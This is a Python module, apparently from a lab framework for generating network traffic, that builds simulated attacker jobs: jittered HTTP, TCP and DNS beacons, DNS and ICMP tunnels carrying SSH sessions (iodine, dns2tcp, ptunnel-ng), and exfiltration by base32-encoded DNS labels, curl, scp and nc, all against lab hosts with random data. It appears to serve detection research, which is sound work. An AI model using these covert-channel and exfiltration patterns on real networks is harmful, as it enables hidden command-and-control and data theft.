"""What a controlled host does: beacons, tunnels and uploads."""

from __future__ import annotations

import base64
from collections.abc import Iterator
from functools import partial

from lab.job import SECONDS, Job, Plan, loop
from lab.jobs.servers import CURL, ssh_key, start_ssh, start_web
from lab.jobs.transfers import upload
from lab.site import Site


def jobs() -> Iterator[Job]:
    for name, prepare in {
        "curl": partial(_web_beacon, False),
        "curl-named": partial(_web_beacon, True),
        "nc": partial(_raw_beacon, True),
        "dead-port": partial(_raw_beacon, False),
        "dig": _dns_beacon,
    }.items():
        yield Job(f"beacon-{name}", "beacon", prepare)
    for name, prepare in {
        "iodine": _iodine,
        "dns2tcp": _dns2tcp,
        "ptunnel": _ptunnel,
        "dig": _encoded_labels,
    }.items():
        yield Job(f"tunnel-{name}", "tunnel", prepare)
    for tool in "curl", "scp", "nc":
        yield Job(f"exfiltration-{tool}", "exfiltration", partial(upload, tool, "nameless"))


def _rare_domain(site: Site) -> str:
    return f"{site.word(3, 14)}.{site.pick('com', 'net', 'org', 'info', 'xyz')}"


def _beat(site: Site, command: str) -> str:
    turns = site.count(15, 80)
    jitter = site.pick(0, site.between(0.02, 0.5), site.between(0.02, 0.5))
    return loop(site, f"i in $(seq {turns})", command, site.between(30, 50) / turns, jitter)


def _web_beacon(is_named: bool, site: Site) -> Plan:
    host, path = site.add_host(site.outside), site.word(3, 16)
    site.write_noise(f"site/{path}", site.count(1, 500))
    url = start_web(site).format(site.name(host, _rare_domain(site)) if is_named else host)
    report = site.pick("", f"-d {site.word(10, 600)}", f"-b id={site.word(10, 200)}")
    command = f"{CURL} {report} -o /dev/null -w '%{{http_code}}\\n' {url}/{path}"
    return Plan(_beat(site, command), [host], "^200")


def _raw_beacon(is_alive: bool, site: Site) -> Plan:
    host, port = site.add_host(site.outside), site.choose_port(site.pick(80, 443, 8080))
    if is_alive:
        site.serve(f"socat TCP-LISTEN:{port},fork 'SYSTEM:cat >/dev/null; echo {site.word(2, 90)}'")
    elif site.chance(0.5):
        site.filter(f"tcp dport {port} drop")
    command = f"(echo {site.word(8, 400)} | nc -nvN -w {site.count(1, 4)} {host} {port} &)"
    return Plan(_beat(site, command), [host], "succeeded" if is_alive else "failed|timed out")


def _answer_for(site: Site, domain: str) -> str:
    return site.start_resolver(f"--address=/{domain}/{site.unused(site.outside, 1)[0]}")


def _dns_beacon(site: Site) -> Plan:
    domain = _rare_domain(site)
    resolver = _answer_for(site, domain)
    command = f"dig {site.word(3, 16)}.{domain} {site.pick('A', 'A', 'TXT')}"
    return Plan(_beat(site, command), [resolver], "Got answer")


def _encoded_labels(site: Site) -> Plan:
    domain, size, count = _rare_domain(site), site.count(12, 100), site.count(50, 500)
    resolver, encode = _answer_for(site, domain), site.pick(base64.b16encode, base64.b32encode)
    names = []
    for number in range(count):
        text = encode(site.random.randbytes(size)).decode().rstrip("=").lower()
        labels = [text[at : at + 60] for at in range(0, len(text), 60)]
        names.append(".".join([*labels, str(number), domain]))
    head, kind = f"name in $(<{site.write_list('names', names)})", site.pick("A", "TXT", "MX")
    command = loop(site, head, f"dig $name {kind}", site.between(2, 25) / count)
    return Plan(command, [resolver], "Got answer")


def _session(site: Site, host: str, port: int = 0) -> str:
    """SSH through the tunnel, with a little traffic each way."""
    options = f"{f'-o Port={port}' * bool(port)} {start_ssh(site)} {ssh_key(site)}"
    turns = site.count(4, 20)
    work = f"head -c {site.count(20, 3000)} /dev/urandom"
    feed = f"for i in $(seq {turns}); do {work}; sleep {site.between(8, 25) / turns:.2f}; done"
    remote = f"'head -c {site.count(500, 60_000)} /dev/urandom; echo CARRIED >&2; cat >/dev/null'"
    return f"{feed} | timeout {SECONDS} ssh {options} alice@{host} {remote} >/dev/null"


def _iodine(site: Site) -> Plan:
    """The tunnel's server stands where the resolver would, or is asked directly."""
    host, domain = site.add_host(site.pick(site.routed, site.outside)), f"t.{_rare_domain(site)}"
    session, site.port = _session(site, "100.64.0.1"), 53
    site.serve(f"iodined -f -c -P secret -l {host} 100.64.0.1 {domain}")
    options = f"-T {site.pick('NULL', 'TXT', 'CNAME', 'MX', 'SRV')} -M {site.count(100, 255)}"
    wait = "for i in $(seq 40); do ip route | grep -q dns0 && break; sleep 0.5; done; sleep 2"
    command = f"iodine -f -r -P secret {options} {host} {domain} & {wait}; {session}; kill $!"
    return Plan(command, [host], "CARRIED")


def _dns2tcp(site: Site) -> Plan:
    host, domain = site.add_host(site.pick(site.routed, site.outside)), f"d.{_rare_domain(site)}"
    session = _session(site, "127.0.0.1", 2200)
    settings = (
        f"listen = {host}\nport = 53\ndomain = {domain}\nresources = ssh:127.0.0.1:{site.port}\n"
    )
    site.port = 53
    site.serve(f"dns2tcpd -F -f {site.write('dns2tcpd.conf', settings)}")
    tunnel = f"dns2tcpc -z {domain} -r ssh -l 2200 -T {site.pick('TXT', 'KEY')} {host}"
    return Plan(f"{tunnel} & sleep 2; {session}; kill $!", [host], "CARRIED")


def _ptunnel(site: Site) -> Plan:
    host, session = site.add_host(site.outside), _session(site, "127.0.0.1", 2200)
    site.ip([f"route add {site.client_address} dev cable src {host}"])  # for its raw socket
    site.set_up(f"sysctl -q net.ipv4.icmp_echo_ignore_all={site.pick(0, 1)}")
    target = f"-r127.0.0.1 -R{site.port}"
    site.start(f"ptunnel-ng {target}")
    command = f"ptunnel-ng -p {host} -l 2200 {target} & sleep 2; {session}; kill $!"
    return Plan(command, [host], "CARRIED")
